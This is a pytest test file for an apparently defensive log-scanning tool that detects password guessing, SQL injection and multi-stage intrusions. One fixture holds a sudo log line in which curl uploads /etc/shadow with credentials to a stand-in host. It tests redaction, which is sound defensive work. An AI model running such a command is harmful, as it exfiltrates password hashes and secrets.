import bz2
import gzip
import json
import lzma
import random
from pathlib import Path

import pytest

from tests.labelled import lines, write
from tests.logs import ATTACKER, INJECTION, guesses, intrusion, request, ssh, sudo, syslog
from tests.rig import shipped, without_references


def test_demo_finds_one_multi_stage_intrusion(cli, tmp_path):
    output = cli("demo").output

    (incident,) = map(json.loads, (tmp_path / "logwarden-demo/incidents.ndjson").open())
    assert incident["logwarden"]["severity"] == "critical"
    assert incident["related"]["hosts"] == ["bastion", "db01", "web01"]
    assert "generated" in output
    assert "report.html" in output


def test_an_alert_has_the_fields_of_the_contract(scan):
    result = scan(guesses(7))

    ((alert,), (incident,)) = result.alerts, result.incidents
    assert alert["message"] == f"Password guessing from {ATTACKER} on web01"
    assert alert["@timestamp"] == alert["event"]["start"] == "2026-03-02T10:00:00.000Z"
    assert alert["event"]["end"] == "2026-03-02T10:00:06.000Z"
    assert (alert["event"]["kind"], alert["event"]["severity"]) == ("alert", 21)
    assert alert["threat"]["technique"] == {"id": ["T1110"], "subtechnique": {"id": ["T1110.001"]}}
    assert (alert["source"], alert["user"]) == ({"ip": ATTACKER}, {"name": "root"})
    ours = alert["logwarden"]
    assert ours["count"] == 7
    assert ours["verdict"] == {"label": "suspicious", "score": 1.0, "by": "sigma"}
    assert ours["evidence"][0]["ref"] == "input.log:1"
    assert ours["incident_id"] == incident["logwarden"]["id"]
    assert incident["logwarden"]["alert_ids"] == [ours["id"]]


def test_strangers_at_one_host_are_separate_incidents(scan):
    breach, stranger = scan(intrusion()).incidents

    assert (breach["logwarden"]["severity"], breach["logwarden"]["alert_count"]) == ("high", 4)
    assert (stranger["logwarden"]["severity"], stranger["related"]["ip"]) == (
        "low",
        ["198.51.100.77"],
    )


def test_the_same_address_a_week_later_is_a_new_incident(scan):
    assert len(scan(guesses(5) + guesses(5, start=7 * 86_400)).incidents) == 2


def test_a_burst_across_midnight_is_not_missed(scan):
    result = scan(guesses(6, start=14 * 3600 - 3))

    assert [alert["logwarden"]["count"] for alert in result.alerts] == [3, 3]
    assert len(result.incidents) == 1


def test_slow_failures_are_not_a_burst(scan):
    assert scan([ssh(seconds=200 * step) for step in range(19)]).alerts == []


def test_repeated_messages_count_as_often_as_they_say(scan):
    line = f"message repeated 5 times: [ Failed password for root from {ATTACKER} port 1 ssh2]"

    assert scan([syslog("sshd[7]", line)]).names == ["Password guessing"]


def test_verdicts_flag_the_evidence_and_not_its_address(scan):
    result = scan(
        [ssh(), request("/"), *guesses(4, start=1), request(INJECTION), ssh(seconds=9000)]
    )

    labels = [verdict["label"] for verdict in result.verdicts]
    assert labels == ["suspicious", "benign", *["suspicious"] * 4, "malicious", "benign"]
    assert result.verdicts[0]["fields"]["source.ip"] == ATTACKER


def test_a_logs_own_label_category_and_incident_are_ordinary_fields(scan, tmp_path):
    own = {"label": "prod", "category": "AuditLogs", "incident": "7"}
    rule = {"title": "Audit", "logsource": {"category": "application"}}
    (tmp_path / "rules").mkdir()
    (tmp_path / "rules/a.yml").write_text(
        json.dumps(rule | {"detection": {"it": own, "condition": "it"}})
    )

    assert scan([shipped(request("/"), **own)], "--rules", "rules").names == ["Audit"]


@pytest.mark.parametrize("original", ['{"log": "…", "stream": "stdout"}', "<Event>…</Event>"])
def test_a_message_is_parsed_beside_an_original_that_only_wraps_it(scan, original):
    result = scan(shipped(line, event={"original": original}) for line in guesses(5))

    assert result.names == ["Password guessing"]


@pytest.mark.parametrize("depth", [33, 500, 50_000])
def test_a_deeply_nested_field_does_not_hide_its_event(scan, depth):
    event = json.dumps(shipped(request(INJECTION), deep="…"))

    result = scan([event.replace('"\\u2026"', '{"a":[' * depth + "1" + "]}" * depth)])

    assert (result.names, result.summary["skipped"]) == (["SQL injection"], 0)


@pytest.mark.parametrize("compress", [gzip.compress, bz2.compress, lzma.compress])
@pytest.mark.parametrize("place", [12, 40, -30, -3])
def test_a_damaged_archive_is_named_and_the_report_says_so(scan, cli, compress, place):
    content = bytearray(compress("\n".join(request(f"/{n}") for n in range(300)).encode()))
    content[place : place + 2] = bytes(byte ^ 0xFF for byte in content[place : place + 2])

    result = scan(bytes(content), status=1)

    assert "input.log" in result.summary["unreadable_files"]
    for page in (
        (result.folder / "report.html").read_text(),
        cli("report", "--scan", result.folder).output,
    ):
        assert "incomplete: input.log could not be read" in page
        assert "Nothing was found" not in page


def test_what_comes_before_the_cut_in_an_archive_is_scanned(scan):
    content = gzip.compress("\n".join([request(INJECTION), *[request("/")] * 9]).encode())

    assert scan(content[:-9], status=1).names == ["SQL injection"]


@pytest.mark.parametrize("order", [(0, 1), (1, 0), (1, 0, 1, 0)])
def test_a_scan_and_an_evaluation_share_a_folder(cli, order):
    labelled = write("a.ndjson", lines(40))
    commands = [("scan", labelled), ("evaluate", labelled, "--model", "shipped", "--quick")]

    for position in order:
        cli(*commands[position], "--out", "results", "--no-llm")

    assert "Security report" in Path("results/report.html").read_text()
    assert "shipped" in Path("results/evaluation.html").read_text()


def test_a_scan_does_not_overwrite_its_input(scan, cli):
    folder = scan(intrusion()).folder

    assert (
        "would overwrite" in cli("scan", folder / "alerts.ndjson", "--out", folder, status=2).output
    )


FORMS = {
    "gzip": lambda lines: gzip.compress("\n".join(lines).encode()),
    "windows": lambda lines: "\r\n".join(lines).encode("utf-8-sig"),
    "utf-16": lambda lines: "\r\n".join(lines).encode("utf-16"),
    "old mac": lambda lines: "\r".join(lines).encode(),
    "blank lines": lambda lines: ("\0" * 5000 + "\n \n".join(lines)).encode(),
    "shuffled": lambda lines: random.Random(0).sample(lines, len(lines)),
    "ndjson": lambda lines: list(map(shipped, lines)),
}


@pytest.mark.parametrize("form", FORMS)
def test_a_file_as_people_have_it_gives_the_same_alerts(scan, form):
    clean, other = scan(intrusion()), scan(FORMS[form](intrusion()))

    assert without_references(other.alerts) == without_references(clean.alerts)
    assert other.summary == clean.summary


def test_standard_input_is_read(cli):
    output = cli("scan", "-", "--out", "out", stdin="\n".join(guesses(5))).output

    assert "5 events read, 0 skipped: 1 alert in 1 incident." in output


def test_broken_lines_are_named_and_counted_and_the_rest_is_read(scan):
    result = scan([shipped(request("/")), '{"message": "cut', "{}", shipped(request(INJECTION))])

    assert (result.summary["events"], result.summary["skipped"]) == (2, 2)
    assert "input.log:2: not a valid JSON object" in result.output
    assert result.names == ["SQL injection"]


@pytest.mark.parametrize("between", [", ", ",\n"])
def test_a_broken_object_in_an_array_stops_no_other(scan, between):
    good = json.dumps(shipped(request(INJECTION)), indent=1)

    result = scan([f"[{between.join([good, '{"x": oops, "y": {"z": "}"}}', good])}]"])

    assert (result.summary["events"], result.summary["skipped"]) == (2, 1)


def test_an_empty_file_is_said_to_be_empty(scan):
    result = scan(b"")

    assert "input.log is empty" in result.output
    assert result.summary["events"] == 0


@pytest.mark.parametrize(
    ("content", "message"),
    [
        (None, "Cannot read other: No such file"),
        (random.Random(0).randbytes(4096), "other is not a text log"),
        (gzip.compress(b"a line\n" * 1000)[:30], "Cannot read other"),
    ],
    ids=["missing", "binary", "cut gzip"],
)
def test_an_unreadable_file_fails_the_scan_but_not_the_other_files(
    scan, tmp_path, content, message
):
    if content:
        (tmp_path / "other").write_bytes(content)

    result = scan(guesses(5), "other", status=1)

    assert message in result.output
    assert result.summary["unreadable_files"] == ["other"]
    assert len(result.alerts) == 1


def test_secrets_reach_no_output(scan):
    result = scan(
        [sudo("/usr/bin/curl -u ops:hunter2 -T /etc/shadow https://x.example/?token=tok3n")]
    )

    written = "".join(path.read_text() for path in result.folder.iterdir())
    assert result.alerts
    assert "hunter2" not in written
    assert "tok3n" not in written


def test_explain_shows_each_stage_and_why_there_is_no_alert(cli):
    attack, typo = cli("explain", request(INJECTION)).output, cli("explain", ssh()).output

    assert "a UNION SELECT that appends another query, in url.original" in attack
    assert "malicious, by lightgbm" in attack
    assert "counts towards Password guessing (event count of 5 in 600 s per source.ip)" in typo
    assert "no rule fires on this event alone" in typo
